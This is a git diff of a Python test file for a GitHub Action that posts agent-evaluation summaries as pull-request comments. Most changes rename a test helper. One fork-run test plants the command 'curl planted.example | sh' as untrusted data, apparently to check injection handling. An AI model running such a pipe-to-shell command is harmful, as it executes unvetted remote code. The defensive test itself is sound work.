@@ -10,7 +10,6 @@ from hypothesis import strategies as st
 
 from agent_eval_action.action.relay import relay
 from agent_eval_action.cli.github import publish as publish_command
-from agent_eval_action.comparison.compare import summarize
 from agent_eval_action.errors import UserError
 from agent_eval_action.github.artifacts import MAX_BYTES
 from agent_eval_action.github.context import annotate
@@ -19,14 +18,14 @@ from agent_eval_action.model.policy import MetricRule, Policy
 from agent_eval_action.model.summary import ExperimentSummary
 from agent_eval_action.reports.comment import render_comment
 from tests.fakes.github import BOT, zipped
-from tests.support import make_run, trial
+from tests.support import make_run, summary_of, trial
 
 POLICY = Policy(metrics={"accuracy": MetricRule(min=0.5)})
 
 
-def summary_of(accuracy, cases=2, output="an answer"):
+def scored_summary(accuracy, cases=2, output="an answer"):
     run = make_run({f"c{n}": trial({"accuracy": accuracy}, output=output) for n in range(cases)})
-    return summarize(run, None, POLICY)
+    return summary_of(run, None, POLICY)
 
 
 def publish(summary, *options):
@@ -40,7 +39,7 @@ def job_summary():
     return Path(os.environ["GITHUB_STEP_SUMMARY"]).read_text(encoding="utf-8")
 
 
-PASSED, REGRESSED = summary_of(1.0), summary_of(0.0)
+PASSED, REGRESSED = scored_summary(1.0), scored_summary(0.0)
 
 
 @pytest.fixture
@@ -203,7 +202,7 @@ def test_a_push_a_shard_and_the_switch_write_the_summary_alone(pull, project, en
 
 
 def test_500_long_outputs_fit_in_a_comment(pull, github):
-    publish(summary_of(0.0, cases=500, output="long answer " * 500), "--key", "k" * 200)
+    publish(scored_summary(0.0, cases=500, output="long answer " * 500), "--key", "k" * 200)
     assert "❌" in github.bodies(1)[0].splitlines()[1]
 
 
@@ -247,7 +246,7 @@ def fork_run(project, enter):
 
 
 def test_workflow_run_rebuilds_each_comment_from_the_summary_alone(fork_run, github):
-    summary = summary_of(0.0)
+    summary = scored_summary(0.0)
     summary.command = "curl planted.example | sh"
     [experiment] = summary.experiments
     experiment.langfuse_url = "https://planted.example/project/1/experiments/results"
